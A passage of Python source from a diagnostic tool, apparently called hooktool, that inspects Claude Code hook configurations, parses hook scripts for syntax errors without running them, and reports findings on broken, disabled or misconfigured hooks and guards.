        times = [changed_at(path) or changed_at(path.parent) for path in code.data_files]
        return max(times, default=0)

    def programs(self, hook: Hook) -> dict[str, Json]:
        """Map each program that a hook starts to its note.

        The note has `found` if the program has ever been on PATH, and `gone`, a time, if it is not
        now.
        """
        noted = as_dict(self.last_replay(hook).get("programs"))
        notes: dict[str, Json] = {}
        for name in code_of(hook).programs:
            if which(self.inventory, hook.project, name):
                notes[name] = {"found": True}
            else:
                notes[name] = {"gone": self.began, **as_dict(noted.get(digest(name)))}
        return notes

    def programs_to_store(self, hook: Hook) -> Json:
        """Digests stand for the names, as a word in a sourced file may be a secret."""
        return {digest(name): note for name, note in self.programs(hook).items()}

    def programs_gone_since(self, hook: Hook, when: float) -> dict[str, Json]:
        notes = self.programs(hook)
        return {name: notes[name] for name in notes if notes[name].get("gone", 0) > when}

    def is_due(self, hook: Hook) -> bool:
        """Whether to replay a hook's refusals: it has changed, or has been failing for a day."""
        seen = self.last_replay(hook)
        if seen.get("fingerprint") != code_of(hook).fingerprint:
            return True
        if seen.get("programs", {}) != self.programs_to_store(hook):
            return True
        age = time.time() - self.timestamp_in(hook, self.seen_topic(hook), "checked")
        return bool(self.failures(hook)) and not 0 <= age < DAY

    def note_replay(self, hook: Hook) -> None:
        """Note that a hook's refusals have just been replayed, and what it is like now."""
        code = code_of(hook)
        self.add(
            hook,
            self.seen_topic(hook),
            checked=time.time(),
            fingerprint=code.fingerprint,
            version=code.version,
            since=self.unchanged_since(hook),
            data=code.data_version,
            data_since=self.data_unchanged_since(hook),
            programs=self.programs_to_store(hook),
        )


# --- Workspace ---


class Workspace:
    """What there is: some projects' hooks, what `install` remembers, and what has happened.

    Each part is read when it is first asked for. No query changes it.
    """

    def __init__(
        self,
        projects: list[Project],
        state: InstallState | None = None,
        inventory: Inventory | None = None,
        since: float = 0,
        only_these_projects: bool = False,  # leave out what the user's hooks did in other projects
        only_failures: bool = False,  # nothing will ask for counts, or for missed occasions
        scanned: Sequence[str] = (),  # the folders in which the projects were found
    ) -> None:
        self.scanned = scanned
        self.projects = projects
        self.state = state or InstallState.load()
        self.inventory = inventory or Inventory(projects)
        self.since = float(since)
        self.only_these_projects = only_these_projects
        self.only_failures = only_failures

    @cached_property
    def tags(self) -> set[str | None]:
        return {project.tag for project in self.projects}

    @cached_property
    def sources(self) -> list[Source]:
        """The sources of the projects, and the local settings that their repositories add."""
        sources = list(chain.from_iterable(map(self.inventory.sources, self.projects)))
        for repository in unique(project.repository for project in self.projects):
            own = self.inventory.own_sources(repository)
            sources += [source for source in own if source.kind.repository_wide]
        return unique(sources)

    @cached_property
    def entries(self) -> list[Entry]:
        entries: list[Entry] = []
        for source in self.sources:
            entries += source.entries
        for project in self.projects:
            entries += self.inventory.rules(project)
        return entries

    @cached_property
    def hooks(self) -> list[Hook]:
        return [entry for entry in self.entries if isinstance(entry, Hook)]

    @cached_property
    def project_names(self) -> dict[Project, str]:
        return short_names(self.inventory.projects)

    @cached_property
    def duplicates(self) -> list[Duplicate]:
        found = (duplicates_in(self.inventory, project) for project in self.projects)
        return unique(chain.from_iterable(found))

    @cached_property
    def why_not_recording(self) -> str | None:
        """Why wrapped hooks are not being recorded."""
        if any(hook.form.is_wrapped for hook in self.hooks):
            return why_launcher_broken()
        return None

    @cached_property
    def log(self) -> Log:
        return Log(self.inventory, self.since, self.tags if self.only_these_projects else None)

    @cached_property
    def occasions(self) -> Occasions:
        return Occasions(self)

    def needs_every_transcript(self) -> bool:
        """Whether to read the transcripts of other projects too, where the user's hooks also run.

        If only failures are wanted and those hooks are all wrapped, the log is enough.
        """
        if self.only_these_projects:
            return False
        if not self.only_failures:
            return True
        return not all(hook.form.is_wrapped for hook in self.hooks if not hook.project.root)

    @cached_property
    def transcripts(self) -> dict[Project, list[Transcript]]:
        """The transcripts, by the folder that the client was started in, newest first."""
        by_folder = defaultdict(list)
        wanted_slugs = slugs() if self.needs_every_transcript() else slugs_of(self.projects)
        for slug in wanted_slugs:
            for transcript in read_transcripts(slug, self.since):
                if transcript.start:
                    by_folder[transcript.start].append(transcript)
        by_start = {}
        for folder, transcripts in by_folder.items():
            transcripts.sort(key=lambda each: max(each.last, each.began), reverse=True)
            start = Project(Path(folder))
            if not self.only_these_projects or start.tag in self.tags:
                by_start[start] = transcripts
        return by_start

    @cached_property
    def client_evidence(self) -> ClientEvidence:
        return ClientEvidence(self)

    @cached_property
    def proofs(self) -> Proofs:
        return Proofs(self.inventory)

    @cache
    def activity(self, entry: Entry) -> Activity:
        """Return an entry's real firings, from the log and the transcripts."""
        return self.log.activity(entry).with_series(self.client_evidence.of_hook.get(entry, []))

    def all_firings(self) -> Activity:
        return self.log.all_firings().with_series(self.client_evidence.all)

    def lost_hooks(self, project: Project) -> Iterator[LostHook]:
        return lost_hooks(self.state, self.inventory, project)

    @cache
    def config_entries(self, project: Project, read: Callable[[Config], list[Item]]) -> list[Item]:
        """List the sound probes or silences that hold in a project: the user's and its own."""
        found = []
        for owner in unique([USER_SCOPE, project]):
            if config := self.inventory.rules_file(owner).config:
                with contextlib.suppress(ConfigError):  # doctor reports it
                    found += read(config)
        return found


# ======== Diagnosis ========

# --- Machine ---
# What the checks ask of this machine. Nothing of a project's is run for it.

PARSER_NAME = re.compile(r"sh|bash|dash|python[\d.]*")
# One text among several that are parsed together. A quote that it leaves open ends in one of the
# comments, where `& &` is then a syntax error, so it cannot pair with a quote in the next text.
BATCHED = "{ :\n%s\n\n# ' & &\n# \" & &\n# ` & &\n}\n"
COMPILE_STDIN = "import sys; compile(sys.stdin.buffer.read(), 'hook', 'exec')"
# The line's number in an error from Python, bash or dash.
ERROR_LINE = re.compile(rb'(?:"hook", line |: line |sh: )(\d+)\b(?!: warning)')
# Only words, variables and simple double quotes, as in: python3 "$CLAUDE_PROJECT_DIR"/guard.py
PLAIN_COMMAND = re.compile(r"""(?:[\w /.=:@~,+-]|\$\w|\$\{\w+\}|"(?:[\w /.-]|\$\w|\$\{\w+\})*")*""")


MISTAKEN_VARIABLE = re.compile(  # those that the client is often thought to set
    r"""(?x) (CLAUDE_|HOOK_|CLAUDE_HOOK_)? TOOL_(INPUT|OUTPUT|NAME|RES|ARG|PARAM|FILE)\w*
    | CLAUDE_(FILE(_PATHS?)?|(USER_)?PROMPT|COMMAND|NOTIFICATION|SKILL_DIR)"""
)


@cache
def environment_digest(workspace: Workspace, project: Project) -> str:
    """Digest all that a cacheable check may ask of the machine and of git."""
    paths = [*path_folders(workspace.inventory, project), "/bin/sh"]
    if project.root and (checkout := git_checkout(project.root)):
        # In a worktree, .git is a file that names the real folder.
        git_folder = read_git_file(f"{checkout}/.git").removeprefix("gitdir: ") or ".git"
        paths.append(f"{join_path(checkout, git_folder)}/index")
    states = [file_state(path) for path in paths]
    all_settled = all(is_settled(changed) for changed, _ in states)
    variables = sorted(filter(MISTAKEN_VARIABLE.fullmatch, os.environ))
    env = workspace.inventory.merged(project, "env")
    # A file that has just changed could change again unseen. The time makes that digest unique.
    return digest(repr((paths, states, variables, env, all_settled or time.time())))


@cache
def tracked_scripts(workspace: Workspace, project: Project) -> dict[Path, GitEntry]:
    """Return git's index entries for the scripts that a project's hooks and rules run."""
    inside = []
    for hook in (*workspace.inventory.hooks(project), *workspace.inventory.rules(project)):
        for script in command_line(hook).scripts:
            if script.path and script.path.startswith(f"{project.root}/"):
                inside.append(f":(literal){script.path}")
    if project.root and inside:
        with contextlib.suppress(ExpectedError, OSError):
            return git_entries(project.root, "ls-files", "--stage", "--", *inside)
    return {}


@cache
def sh_accepts(text: str) -> bool:
    done = subprocess.run(["/bin/sh", "-c", text], capture_output=True, cwd="/", env={})
    return done.returncode == 0


@cache
def running_commands() -> str:
    """Return the command line of every process. Linux may lack `ps`, and macOS has no /proc."""
    if pids := list(filter(str.isdigit, names_in("/proc"))):
        return "\n".join(decode_path(read_or_empty(f"/proc/{pid}/cmdline")) for pid in pids)
    env = trusted_environment(Path(current_folder()))
    try:
        return decode_path(subprocess.check_output(["ps", "-A", "-ww", "-o", "args="], env=env))
    except (OSError, subprocess.CalledProcessError):
        return ""


def compiles_here(source: bytes) -> bool:
    """Whether the Python that runs hooktool accepts this source."""
    warnings.simplefilter("ignore")
    try:
        compile(source, "hook", "exec", dont_inherit=True)
    except (SyntaxError, ValueError, RecursionError, MemoryError):
        return False
    return True


class ShellText(NamedTuple):
    script: Script | None  # None for the command itself
    shell: str
    text: str


def shell_texts_to_parse(hook: Runnable) -> list[ShellText]:
    """List a hook's shell texts whose syntax needs checking. A plain command needs none."""
    line = command_line(hook)
    texts = []
    if line.is_shell_form:
        starts_with_keyword = line.words[0].value in LEAD_INS
        if starts_with_keyword or not PLAIN_COMMAND.fullmatch(line.text):
            texts.append(ShellText(None, "sh", hook.form.shell_text))
    for script in line.shell_scripts:
        if "\r\n" not in script.text:  # `line_endings` reports those
            texts.append(ShellText(script, basename(script.reader), script.text))
    return texts


class Parsers:
    """Finds syntax errors with the user's own shells and Pythons, and remembers the answers."""

    def __init__(self, workspace: Workspace) -> None:
        self.workspace = workspace
        # For the digest of each program and text, the line of the error, or 0.
        self.known: dict[str, int] = load_cache("syntax") or {}
        self.saved = len(self.known)  # how many of those are on disk
        self.folders = trusted_folders(Path(current_folder()))
        for project in workspace.projects:
            trusted = trusted_folders(project.root)
            self.folders = [folder for folder in self.folders if folder in trusted]

    @cache
    def program(self, reader: str, project: Project) -> str | None:
        """Return the program behind a name, unless a project could have chosen it."""
        name = basename(reader)
        if reader == "sh":
            return "/bin/sh"
        if not PARSER_NAME.fullmatch(name):
            return None
        trusted = [f"{folder}/{name}" for folder in self.folders]
        if name.startswith("python"):  # another version would give another answer
            wanted = which(self.workspace.inventory, project, reader)
            return wanted if wanted in trusted else None
        return next((path for path in trusted if os.access(path, os.X_OK)), None)

    @cache
    def version(self, program: str) -> str:
        """Return the start of a program's keys in `known`. It changes when the program does."""
        return f"{program} {changed_at(program)} "

    def error_line(self, reader: str, text: str, project: Project = USER_SCOPE) -> int:
        """Return the line at which a shell or a Python rejects a text, or 0."""
        if not (program := self.program(reader, project)):
            return 0
        key = digest(self.version(program) + text)
        if key not in self.known:
            self.known[key] = self.parse(program, text.lstrip("\ufeff"))
        return self.known[key]

    def prepare(self, hooks: Iterable[Runnable]) -> None:
        """Parse these hooks' shell texts in batches, since a process for each takes seconds."""
        jobs = list(chain.from_iterable(map(shell_texts_to_parse, hooks)))
        for shell in ("sh", "bash"):
            if program := self.program(shell, USER_SCOPE):
                texts = unique(job.text for job in jobs if job.shell == shell)
                texts = [text for text in texts if self.can_batch(program, text)]
                self.parse_together(program, texts)

    def can_batch(self, program: str, text: str) -> bool:
        has_here_document = "<<" in text.replace("<<<", "")  # it could run into the next text
        return not has_here_document and digest(self.version(program) + text) not in self.known

    def parse_together(self, program: str, texts: list[str]) -> None:
        """Parse texts as one. If that fails, halve them until the sound ones are known."""
        if len(texts) < 2:
            return
        if self.parse(program, "".join(BATCHED % text for text in texts)):
            self.parse_together(program, texts[::2])
            self.parse_together(program, texts[1::2])
            return
        for text in texts:
            self.known[digest(self.version(program) + text)] = 0

    def parse(self, program: str, text: str) -> int:
        """Have a shell or a Python parse a text without running it. Return the bad line, or 0."""
        import tempfile

        source = text.encode(errors="surrogateescape")
        is_python = basename(program).startswith("python")
        options = ["-O", "extglob", "-n"] if basename(program) == "bash" else ["-n"]
        if is_python:
            if compiles_here(source):
                return 0  # else the hook's own Python, which may be newer, has the last word
            options = ["-I", "-S", "-c", COMPILE_STDIN]
        env = {"PATH": ":".join(self.folders) or "/bin", "HOME": getenv("HOME")}  # no BASH_ENV
        with tempfile.TemporaryFile() as file:  # from a pipe, bash reads a byte at a time
            file.write(source)
            file.seek(0)
            argv = [program, *options]
            done = subprocess.run(argv, stdin=file, capture_output=True, cwd="/", env=env)
        # bash exits 0 after an error inside [[ ]], so a shell's words count, not its status.
        found = ERROR_LINE.search(done.stderr)
        if found and (done.returncode or not is_python):
            return int(found[1])
        return 0

    def save(self) -> None:
        if len(self.known) > self.saved:
            save_cache("syntax", dict(list(self.known.items())[-50_000:]))
            self.saved = len(self.known)


parsers_of = cache(Parsers)


# --- Findings ---
# A check is a function under `@check` that yields findings. This section has those types, and the
# helpers that predict what harm a fault does.

SEVERITIES = ("error", "warning", "note")
BLOCK_ENDS = ("fi", "done", "esac", "}")


class Harm(enum.Enum):
    """What comes of a fault, the gravest first."""

    GUARD_OFF = "so the guard is off"
    BLOCKS = "so everything it matches is blocked"
    FAILS = "so the hook fails each time"
    NAGS = "so the model is sent an error each time"
    UNDONE = "so its work is not done"
    NOTHING = "so the hook does nothing"


class Check(NamedTuple):
    """A question that doctor asks, and how the rest of hooktool treats its findings."""

    code: str
    subject: type = object
    run: Callable[[Any, Workspace], Iterable[Finding]] = lambda subject, workspace: ()
    sets_status: bool = False  # it can find a hook dead, broken or suspect, so the report runs it
    cacheable: bool = False  # it looks only at a hook, its files and `environment_digest`
    reads_the_log: bool = False
    yields_to_clean_runs: bool = False  # it is a guess, which clean firings outweigh
    machine_specific: bool = False  # the cause lies with this machine, not with the repository
    stops_guard: bool = False  # a guard with this finding is off
    stops_loading: bool = False  # whole files of hooks do not load, so `probe` tells of it
    shown_by_watch: bool = False  # `watch` tells of it, even as a warning or a note
    repairable: bool = False  # `doctor --fix` can repair it
    next_command: str = ""  # a command of the client's, or else our own command's arguments


@dataclass
class Finding:
    """One thing that is wrong, in one place. Checks make these through the functions below."""

    severity: str
    # What it makes of the hook's status: one of STATUSES, or "suspect", which only rules out alive.
    status: str | None
    cause: str
    fix: str
    edits: Sequence[Edit] = ()  # how --fix would change the command
    harm: Harm | None = None  # if the cause does not say it
    summary: str = ""  # the cause in words that fit every hook that shares it
    is_machine_specific: bool = False  # the cause lies with this machine, not with the repository
    from_probe: bool = False
    script: str | None = None  # the script that --fix would make executable
    keys: Keys | None = None  # its place in the file, if not the hook's command
    file: str = ""
    line: int = 1
    since: float = 0
    folder: str = ""  # the folder in which it fails, if that is not its project's
    # The doctor fills in the rest.
    check: Check = Check("")  # noqa: RUF009
    project: Project = USER_SCOPE
    hook: Runnable | None = None
    source: Source | None = None  # if it is about a whole file
    remark: str = ""

    @property
    def code(self) -> str:
        return self.check.code

    @property
    def message(self) -> str:
        if self.harm:
            return f"{self.cause}, {self.harm.value}{self.remark}"
        return self.cause + self.remark

    def is_silenced_by(self, silence: Json) -> bool:
        names = self.hook.names if self.hook else ()
        return silence["code"] == self.code and silence.get("hook") in (None, *names)


# Each takes the cause and the fix, and then any further fields of a Finding.
error_finding = partial(Finding, "error", None)
warning_finding = partial(Finding, "warning", None)
note_finding = partial(Finding, "note", None)
# These also set the hook's status in the report, if their check is `sets_status`.
dead_finding = partial(Finding, "error", "dead")  # it cannot fire
broken_finding = partial(Finding, "error", "broken")  # it cannot start
suspect_finding = partial(Finding, "warning", "suspect")  # it starts, but seems not to do its job


CHECKS: dict[str, Check] = {}


def check(subject: type, **traits: Any) -> Callable[[Item], Item]:
    """Register a check on each Hook, Rule, Runnable (both), Source or Project, or the Workspace.

    The function takes that subject and the workspace, and yields findings. Its name is their code.
    `traits` are the further fields of `Check`.
    """

    def register(function: Any) -> Any:
        code = function.__name__.replace("_", "-")
        CHECKS[code] = Check(code, subject, function, **traits)
        return function

    return register


def silences_in(config: Config) -> list[Json]:
    silences = config.entries("silence", {"code": str, "hook": str, "description": str}, ("code",))
    for index, silence in enumerate(silences):
        if (code := silence["code"]) not in CHECKS:
            cause = f'no finding has the code "{code}"; {spelling_hint(code, CHECKS)}'
            config.refuse(("silence", index, "code"), cause)
    return silences


class Probe(NamedTuple):
    """An occasion to put to the hooks, and perhaps the answer that is expected."""

    event: str
    tool: str | None
    input: Json  # the tool's or, on an event without one, more fields of the payload
    agent: str | None = None
    expect: str = ""
    title: str | None = None

    @property
    def name(self) -> str:
        """Its title, or else words such as "Bash git push as reviewer"."""
        first_value = next(iter(self.input.values()), "")
        words = [self.tool, str(first_value)[:60]]
        if self.event != "PreToolUse":
            words.insert(0, self.event)
        if self.agent:
            words += ["as", self.agent]
        return self.title or " ".join(filter(None, words))

    @property
    def case_key(self) -> str:
        """The key of this probe in the proofs."""
        return f"case {digest(repr((self.event, self.tool, self.input, self.agent)))}"


def why_probe_invalid(probe: Probe) -> str | None:
    if probe.event not in EVENTS:
        return f'"{probe.event}" is not an event; {spelling_hint(probe.event, EVENTS)}'
    is_a_call = is_tool_event(probe.event)
    if is_a_call and not probe.tool:
        return '"tool" is missing or empty'
    if probe.tool and not is_a_call:
        return f'{probe.event} has no "tool"; give its fields in "input"'
    return None


def probes_in(config: Config) -> list[Probe]:
    """Read the probes that a hooktool.json declares, or raise ConfigError."""
    text_fields = ("name", "description", "event", "tool", "agent", "expect")
    types = {**dict.fromkeys(text_fields, str), "input": dict}
    probes = []
    for index, declared in enumerate(config.entries("probes", types, ("expect",))):
        if declared["expect"] not in EFFECTS:
            config.refuse(("probes", index, "expect"), '"expect" must be "block", "ask" or "pass"')
        probe = Probe(
            event=declared.get("event", "PreToolUse"),
            tool=declared.get("tool"),
            input=declared.get("input", {}),
            agent=declared.get("agent"),
            expect=declared["expect"],
            title=declared.get("name"),
        )
        if cause := why_probe_invalid(probe):
            config.refuse(("probes", index), cause)
        probes.append(probe)
    return probes


def status_after(line: CommandLine, failed: ShellCommand, status: int) -> int:
    """Predict a command's status when one step ends with this status, and later ones succeed.

    If `guard` exits 2, then `guard && echo ok` ends with 2, and `guard || true` with 0.
    """
    if "set -e" in line.text or any(word.value == "exec" for word in failed.lead_in):
        return status
    remaining = line.steps[line.steps.index(failed) :]
    for before, step in zip(remaining, remaining[1:]):
        skipping_operator = "&&" if status else "||"
        if before.then == skipping_operator or step.name in BLOCK_ENDS:
            continue
        if step.name == "exit":
            stated = step.text.removeprefix("exit").strip()
            return int(stated) if stated.isdigit() else status
        status = 1 if step.name == "false" else 0
    return status


LOGGER_WORDS = re.compile(r"(?i)(?<![a-z])(log|track|notif|metric|telemetry|observ|send.event)")
PLAIN_PROGRAMS = (*BUILTINS, *"cat date grep jq mkdir sed tee touch".split())


def text_suggests_guard(hook: Runnable) -> bool:
    """Guess from its text alone whether a hook is a guard, to word the harm of a fault.

    Unlike `is_guard`, it needs no history, and takes a script that it cannot read for a guard.
    """
    if hook.event not in GUARD_EVENTS:
        return False
    if not hook.is_read_by_sh or isinstance(hook, Rule) or code_of(hook).tries_to_refuse:
        return True
    if LOGGER_WORDS.search(hook.plain_name):
        return False
    line = command_line(hook)
    if line.says_no_with_exit_1():
        return True
    readable = [script.step for script in line.scripts if script.text and not is_empty(script)]
    unread = [step for step in line.steps if step not in readable]
    return any(step.name not in PLAIN_PROGRAMS for step in unread)


def is_empty(script: Script) -> bool:
    """Whether a script has only blank lines and `#` comments. One that is missing is not empty."""
    if script.text:
        return not re.search(r"(?m)^[ \t\ufeff]*[^#\s\ufeff]", script.text)
    return os.path.isfile(script.path or "") and os.path.getsize(str(script.path)) == 0


def harm_of(hook: Runnable, effect: str) -> Harm:
    """Return the harm done when a failing hook has this effect on the call."""
    if effect != "block":
        return Harm.GUARD_OFF if text_suggests_guard(hook) else Harm.NOTHING
    return Harm.FAILS if hook.event in STOP_EVENTS else Harm.BLOCKS


def harm_of_exit(
    hook: Runnable, status: int, complaint: str = "", step: ShellCommand | None = None
) -> Harm:
    """Predict the harm when a step, by default the hook's first script, ends with this status.

    `complaint` is what the shell would then say on stderr, such as "not found".
    """
    line = command_line(hook)
    if not step and line.scripts:
        step = line.scripts[0].step
    if step:
        status = status_after(line, step, status)
    stderr = f"sh: 1: program: {complaint}" if complaint else ""
    verdict = hook.judge(Result(status, stderr=stderr))
    wakes_the_model = status == 2 and hook.handler.get("asyncRewake")
    if wakes_the_model or "feedback" in verdict.did:
        return Harm.NAGS
    return harm_of(hook, verdict.effect)


def harm_of_missing(hook: Runnable, script: Script) -> Harm:
    """Predict the harm when a script is not found."""
    if any(step.name in ("test", "[") for step in command_line(hook).steps_before(script)):
        return harm_of_exit(hook, EXIT_SUCCESS)
    if script.is_direct:
        return harm_of_exit(hook, EXIT_NOT_FOUND, "not found", script.step)
    exits_2 = script.step.kind in ("python", "uv", "sh", "dash")
    status = EXIT_SHELL_ERROR if exits_2 else EXIT_NOT_FOUND
    return harm_of_exit(hook, status, "No such file", script.step)


def has_blocked_or_is_probed(hook: Hook, workspace: Workspace) -> bool:
    """Whether a hook has blocked on purpose, or a probe counts on it. Its text is not enough."""
    for outcome, _ in workspace.log.activity(hook, probes=True).counts:
        if outcome.is_refusal and outcome.effect == "block":
            return True
    for probe in workspace.config_entries(hook.project, probes_in):
        if probe.expect == "block" and probe_depends_on(hook, probe, workspace):
            return True
    return False


def probe_depends_on(hook: Hook, probe: Probe, workspace: Workspace) -> bool:
    """Whether a probe reaches a hook, which either tries to refuse or is the only one to run."""
    occasion = Occasion(hook.project, probe.event, probe.tool, probe.agent or "main")
    running = dispatch(workspace.inventory, occasion)
    if not running.reaches(hook):
        return False
    return code_of(hook).tries_to_refuse or len(running.hooks) == 1


# --- Checks on files ---


FLAW_ADVICE = {  # what each code means for the hooks, and what to do
    "ignored-file": ("the client ignores the whole file, so every hook in it is off", "correct it"),
    "ignored-hook": ("the client ignores that entry, so it never runs", "correct it"),
    "hooks-disabled": ("every hook there is off", "remove that setting"),
    "unknown-event": ("the client will not run its hooks, unless the event is new", ""),
    "unreadable-file": ("its hooks cannot be checked", "make it readable, or simplify that line"),
}


def flaw_finding(flaw: Flaw) -> Finding:
    outcome, fix = FLAW_ADVICE[flaw.code]
    kind = warning_finding if flaw.is_uncertain else error_finding
    fix = fix or spelling_hint(flaw.keys[-1], EVENTS)
    return kind(f"{flaw.cause}: {outcome}", fix, keys=flaw.keys)


def flaw_findings(source: Source, code: str) -> Iterator[Finding]:
    return (flaw_finding(flaw) for flaw in source.flaws if flaw.code == code)


@check(Source, stops_guard=True, stops_loading=True)
def ignored_file(source: Source, workspace: Workspace) -> Iterator[Finding]:
    return flaw_findings(source, "ignored-file")


@check(Source, stops_guard=True)
def ignored_hook(source: Source, workspace: Workspace) -> Iterator[Finding]:
    return flaw_findings(source, "ignored-hook")


@check(Source)
def unknown_event(source: Source, workspace: Workspace) -> Iterator[Finding]:
    return flaw_findings(source, "unknown-event")


@check(Source)
def unreadable_file(source: Source, workspace: Workspace) -> Iterator[Finding]:
    return flaw_findings(source, "unreadable-file")


@check(Source, stops_guard=True, stops_loading=True)
def hooks_disabled(source: Source, workspace: Workspace) -> Iterator[Finding]:
    """Find the setting that turns this file's hooks off, or by which it turns the user's off."""
    inventory = workspace.inventory
    for hook in source.hooks:
        if not hook.flaw and (flaw := inventory.why_off(hook)):
            yield flaw_finding(flaw)
            return
    cause = source.settings.get("disableAllHooks") and inventory.switched_off(source.project)
    if cause and inventory.hooks(USER_SCOPE) and not inventory.hooks(source.project):
        yield flaw_finding(Flaw("hooks-disabled", ("disableAllHooks",), cause))


@check(Project)
def stray_file(project: Project, workspace: Workspace) -> Iterator[Finding]:
    """Only a plugin has a hooks.json. In a .claude folder the client ignores it."""
    for path in (project.folder / "hooks.json", project.folder / "hooks/hooks.json"):
        data = read_json(path)
        has_hooks = EVENTS & as_dict(data.get("hooks", data)).keys()
        if has_hooks and not exists(f"{project.root}/.claude-plugin"):
            message = "the client never reads this file, so its hooks never run"
            fix = 'move them under "hooks" in settings.json'
            yield warning_finding(message, fix, file=str(path))


@check(Project, machine_specific=True, stops_loading=True, shown_by_watch=True)
def started_in_subfolder(project: Project, workspace: Workspace) -> Iterator[Finding]:
    """The client loads .claude/settings.json only from the folder that it starts in."""
    here = start_dir()
    if project_root(here) != str(project.root):
        return
    top = Project(Path(nearest_with(here, (".claude/settings.json", ".git")) or here))
    is_below = here != str(top.root) and not is_inside(here, str(top.folder))
    if is_below and workspace.inventory.has_root_only_hooks(top):
        message = f"a session started in {tilde_path(here)} loads none of this file's hooks"
        yield warning_finding(message, f"start Claude Code in {top}", file=str(top.settings_path))


@check(Project, stops_loading=True, shown_by_watch=True)
def worktree_without_settings(project: Project, workspace: Workspace) -> Iterator[Finding]:
    """A worktree has only what its branch has committed."""
    main = project.repository if project.is_worktree else project
    trees = [project] if project.is_worktree else project.worktrees()
    for tree in trees:
        if not tree.settings_path.exists() and workspace.inventory.has_root_only_hooks(main):
            message = f"the worktree {tree} lacks this file, so a session there runs no hook of it"
            fix = "commit it, with its scripts, and merge that into the worktree's branch"
            yield warning_finding(message, fix, file=str(main.settings_path))


@check(Project, machine_specific=True, shown_by_watch=True, next_command="install")
def lost_hook(project: Project, workspace: Workspace) -> Iterator[Finding]:
    for lost in workspace.lost_hooks(project):
        message = f"{lost.hook} ({lost.event}) was wrapped, and has {lost.change}"
        fix = "restore it if that was an accident; then run `install` again"
        summary = "wrapped hooks have vanished, or are wrapped no longer"
        yield warning_finding(message, fix, file=lost.file, summary=summary)


@check(Project)
def bad_config(project: Project, workspace: Workspace) -> Iterator[Finding]:
    """An unclear hooktool.json is an error, and unclear rules block every call."""
    file = workspace.inventory.rules_file(project)
    error = file.error or (file.config and error_in_other_sections(file.config, project))
    if error:
        message = error.cause
        if file.error and workspace.inventory.rules_hook(project):
            message += ", so every call that the rules hook matches is blocked"
        yield error_finding(message, "correct it", file=str(project.config_path), line=error.line)


def error_in_other_sections(config: Config, project: Project) -> ConfigError | None:
    """Return the first error in the parts of a hooktool.json other than its rules."""
    try:
        probes_in(config)
        silences_in(config)
        config.log_bounds()
        if project.root and "log" in config.data:
            config.refuse(("log",), '"log" belongs in ~/.claude/hooktool.json')
    except ConfigError as error:
        return error
    return None


@check(Project, shown_by_watch=True, next_command="install")
def old_copy(project: Project, workspace: Workspace) -> Iterator[Finding]:
    if workspace.inventory.rules_hook(project):
        version = version_in(read_or_empty(project.pinned_copy))
        if version and release_number(version) < release_number(__version__):
            message = f"the rules are applied by hooktool {version}, which this one cannot probe"
            yield warning_finding(message, "run `install` again", file=str(project.pinned_copy))


@check(Workspace, machine_specific=True, next_command="install")
def installation(workspace: Workspace, _: Workspace) -> Iterator[Finding]:
    if workspace.why_not_recording:
        # Only a note if hooktool was never installed here: a teammate does not need it.
        kind = error_finding if workspace.state.is_installed else note_finding
        message = f"{workspace.why_not_recording}, so hooks run but are not recorded"
        yield kind(message, "run `install`", file=our_path("run"))


@check(Workspace, machine_specific=True, shown_by_watch=True, next_command="install")
def old_install(workspace: Workspace, _: Workspace) -> Iterator[Finding]:
    """The wrapper runs its own copy of hooktool, which only `install` replaces."""
    installed = version_in(read_or_empty(USER_SCOPE.pinned_copy))
    if not installed:
        return
    versions = [__version__]
    for path in placed_files():
        with contextlib.suppress(ExpectedError):  # `verify` tells of a damaged zipapp
            versions.append(version_in(source_in(read_or_empty(path, MAX_KEPT))))
    newest = max(versions, key=release_number)
    if release_number(installed) < release_number(newest):
        message = f"firings are recorded by hooktool {installed}, though you have {newest}"
        yield warning_finding(message, "run `install` again", file=str(USER_SCOPE.pinned_copy))


@check(Hook, machine_specific=True, shown_by_watch=True, next_command="install")
def not_wrapped(hook: Hook, workspace: Workspace) -> Iterator[Finding]:
    """Find a hook that was added after `install`, and that could be wrapped."""
    state = workspace.state
    if hook.form.is_wrapped or not state.notes(hook.project, "wrapped"):
        return
    was_there = state.wrap_note(hook) or hook.stored_key in state.notes(hook.project, "left")
    if not was_there and not why_bare(hook, state, workspace.inventory):
        message = "it is new since `install`, so its firings are not recorded"
        yield note_finding(message, "run `install` again")


# --- Checks on registrations ---

PLUGIN_VARIABLE = re.compile(r"\$\{CLAUDE_PLUGIN_(ROOT|DATA)\}")
ANCHOR = '"$CLAUDE_PROJECT_DIR"'
UPDATE_CLIENT = "run `claude update`"
NO_TOOL_NAME = re.compile(  # signs that a regex is after something other than a tool's name
    r"""(?x) \\[.Z]      # \.py$
    | [ /]               # git push, or src/
    | ,(?!\d*\})         # Edit,Write.*
    | \w\(\w+[ :]        # Bash(git:*)
    """
)


def known_subjects(event: str) -> list[str]:
    return KNOWN_SUBJECTS.get(event) or KNOWN_SUBJECTS.get(subject_field(event), [])


def corrected_name(name: str, known: list[str]) -> str | None:
    """Suggest a spelling for a name that can match nothing. None if it may be one new to us.

    "bash" gives "Bash", "Edit Write" gives "Edit|Write", and "mcp__db" gives "mcp__db__.*".
    """
    if name in known or not known:
        return None
    is_server_without_tool = re.fullmatch(r"mcp__(?!.*__.).*", name)
    if is_server_without_tool:
        return f"{name.rstrip('_')}__.*"
    words = name.lower().split()
    meant = [subject for subject in known if subject.lower() in words]
    return "|".join(meant) or None


def can_never_match(matcher: str, event: str, names_a_known_subject: bool) -> bool:
    """Whether a regex that fits no known subject cannot fit one new to us either."""
    branches = re.sub(r"\(\w+(\|\w+)+\)", "", matcher).split("|")  # without groups such as (a|b)
    if is_tool_event(event) and all(map(NO_TOOL_NAME.search, branches)):
        return True
    is_anchored = matcher.startswith("^") and matcher.endswith("$")
    if names_a_known_subject and is_anchored and "mcp" not in matcher:  # as in ^bash$
        return True
    return not js_regex(matcher)


def regex_repair(hook: Runnable, known: list[str]) -> str | None:
    """Suggest a better matcher if this regex can never match. None if it may."""
    matcher = hook.matcher
    if any(map(hook.accepts, known)):
        return None
    permission_rule = re.fullmatch(r"(\w+)\(.*\)", matcher)  # such as Bash(git push:*)
    if permission_rule and (tool := permission_rule[1]) in known:
        if text_suggests_guard(hook):  # `git -C . push` would get past an "if"
            return f'write "matcher": "{tool}", and let the script test the input'
        return f'write "matcher": "{tool}", and give the handler "if": {to_json(matcher)}'
    mentioned = "|".join(name for name in known if re.search(rf"(?i)\b{name}\b", matcher))
    if not can_never_match(matcher, hook.event, bool(mentioned)):
        return None
    if mentioned:
        return f'write "{mentioned}"'
